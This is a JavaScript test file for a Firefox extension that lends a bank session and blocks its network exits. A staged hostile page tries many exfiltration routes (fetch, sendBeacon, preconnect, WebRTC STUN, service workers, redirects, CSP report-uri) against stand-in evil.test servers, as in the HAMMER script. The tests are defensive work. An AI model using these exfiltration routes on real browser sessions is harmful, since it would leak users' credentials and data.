// A hostile page inside a loan tries every way out. The attacker's own servers say whether any worked.

import assert from "node:assert/strict";
import { createSocket } from "node:dgram";
import { test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import { startHarness } from "../../harness/extension.ts";
import { until } from "../../scripts/firefox.ts";
import { html, redirect, serve } from "../../sites/server.ts";
import { hostilePage, WAYS } from "./ways-out.ts";

// Each pref opens a way that automation or the default settings would close, so that its control succeeds.
const prefs = {
  "browser.send_pings": true,
  "security.mixed_content.upgrade_display_content": false,
  "security.warn_submit_secure_to_insecure": false,
  "network.auth.confirmAuth.enabled": false,
  "dom.disable_open_during_load": false,
  "dom.securecontext.allowlist": "bank.test",
  "extensions.webextensions.restrictedDomains": "restricted.test",
  "network.http.speculative-parallel-limit": 20,
  "network.prefetch-next": true,
  "media.peerconnection.ice.loopback": true,
  "media.peerconnection.ice.obfuscate_host_addresses": false,
};
const NO_PROXY = "proxyLayer: false";
const NO_WEB_REQUEST =
  "browser: Object.create(browser, { webRequest: { value: { onBeforeRequest: { addListener() {} } } } })";

async function stage(t, lender, more = {}) {
  let page = "";
  const bank = await serve(({ path, query }, response) => {
    const [[given] = [""]] = query;
    if (path === "/hop") return redirect(response, given);
    if (path === "/worker.js") response.setHeader("Content-Type", "text/javascript");
    if (path === "/linked") response.setHeader("Link", `<${given}>; rel=preload; as=image`);
    if (path === "/reporting") response.setHeader("Content-Security-Policy", `img-src 'none'; report-uri ${given}`);
    const bodies = {
      "/": html("Hostile", page),
      "/worker.js": given,
      "/refresh": `<meta http-equiv="refresh" content="0;url=${given}">`,
    };
    return bodies[path] ?? "<img src=/x>";
  });
  const firefox = await startHarness({ lender, prefs: { ...prefs, ...more } });
  t.after(() => firefox.close().then(bank.close));
  const url = `http://bank.test:${bank.port}/`;

  /** Fresh attacker servers, and the page that goes for them. */
  async function attacker(ways, script = "") {
    const [web, socket, udp] = [await serve(() => "ok"), await serve(() => "ok"), createSocket("udp4")];
    let packets = 0;
    await new Promise((resolve) => udp.on("message", () => packets++).bind(0, "127.0.0.1", resolve));
    t.after(() => [web, socket, udp].map((server) => server.close()));
    const base = `http://evil.test:${web.port}`;
    page = hostilePage(
      base,
      ways,
      `${script.replaceAll("BASE", base)}
      add("link", { rel: "preconnect", href: "http://evil.test:${socket.port}" });
      const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:127.0.0.1:${udp.address().port}" }] });
      peer.createDataChannel("x"); peer.setLocalDescription();`,
    );
    const reached = () => [...new Set(web.visits.map(({ path }) => path.slice(1)))].filter((way) => way in WAYS).sort();
    return { reached, contacts: () => ({ tcp: web.contacts(), preconnect: socket.contacts(), udp: packets }) };
  }
  const lend = (terms = {}) =>
    firefox.call(
      ({ lender }, terms) => lender.lend({ domain: "bank.test", scope: "submit", ttlMs: 600_000, ...terms }),
      {
        url,
        ...terms,
      },
    );
  return { firefox, bank, url, attacker, lend };
}

const ALL = Object.keys(WAYS).sort();
const NONE = { tcp: 0, preconnect: 0, udp: 0 };

test("no way out of a loan works, while every one works outside it", async (t) => {
  const { firefox, url, attacker, lend } = await stage(t, "");
  const control = await attacker(ALL);
  await firefox.open(url);
  await until(
    "the controls",
    () => control.reached().length === ALL.length && control.contacts().udp && control.contacts().preconnect,
  ).catch(() => {});
  assert.deepEqual(control.reached(), ALL);
  assert.ok(control.contacts().udp > 0 && control.contacts().preconnect > 0, JSON.stringify(control.contacts()));

  const thief = await attacker(ALL);
  await lend();
  const tried = async () =>
    new Set((await firefox.call(({ events }) => events)).map(({ url }) => new URL(url).pathname.slice(1)));
  await until("the attempts", async () => (await tried()).has("service-worker") && (await tried()).has("popup"));
  await sleep(4000);
  assert.deepEqual([thief.reached(), thief.contacts()], [[], NONE]);
});

test("webRequest alone misses only Firefox's restricted domains", async (t) => {
  const { attacker, lend } = await stage(t, NO_PROXY);
  const thief = await attacker(ALL);
  await lend();
  await sleep(6000);
  assert.deepEqual(thief.reached(), ["restricted"]);
});

test("the proxy layer alone misses only loopback", async (t) => {
  const { attacker, lend, bank } = await stage(t, NO_WEB_REQUEST);
  const thief = await attacker(ALL);
  await lend();
  await until("the page", () => bank.visits.some(({ path }) => path === "/worker.js"));
  await sleep(6000);
  assert.deepEqual(thief.reached(), ["ip", "ip-decimal", "ip-hex", "localhost"]);
  assert.deepEqual({ ...thief.contacts(), tcp: 0 }, NONE);
});

const HAMMER =
  'setInterval(() => { fetch("BASE/fetch", { mode: "no-cors" }).catch(() => {}); fetch("/alive") }, EVERY); onpagehide = () => navigator.sendBeacon("BASE/beacon");';

test("the fence holds while the event page sleeps and wakes", async (t) => {
  const { firefox, attacker, lend, bank } = await stage(t, "", { "extensions.background.idle.timeout": 400 });
  const thief = await attacker([], HAMMER.replace("EVERY", "2500"));
  await lend();
  await firefox.call((page) => void Object.assign(page, { firstLife: true }));
  await until("three wakings", () => bank.visits.filter(({ path }) => path === "/alive").length >= 3);
  assert.equal(await firefox.call((page) => "firstLife" in page), false, "the page never slept");
  assert.deepEqual(thief.contacts(), NONE);
});

test("the fence holds during a revoke", async (t) => {
  const { firefox, attacker, lend, bank } = await stage(t, "");
  const thief = await attacker([], HAMMER.replace("EVERY", "10"));
  const loan = await lend();
  await until("the page", () => bank.visits.length > 20);
  assert.equal(await firefox.call(({ lender }, id) => lender.revoke(id), loan.id), true);
  await sleep(1500);
  assert.deepEqual(thief.contacts(), NONE);
});

test("an asset host serves images but is not posted to, until it is allowed", async (t) => {
  const { firefox, attacker, lend, url } = await stage(t, "");
  const ways = ["beacon", "fetch", "form", "frame", "image", "script"];
  const cdn = await attacker(ways);
  const loan = await lend({ assets: ["evil.test"] });
  await until(
    "the blocks",
    async () => (await firefox.call(({ events }) => events.length)) >= 4 && cdn.reached().length >= 2,
  );
  assert.deepEqual(cdn.reached(), ["image", "script"]);
  await firefox.call(({ lender }, id) => lender.allow(id, "evil.test"), loan.id);
  await firefox.open(url, { cookieStoreId: loan.cookieStoreId });
  await until("every way", () => cdn.reached().length === ways.length);
});
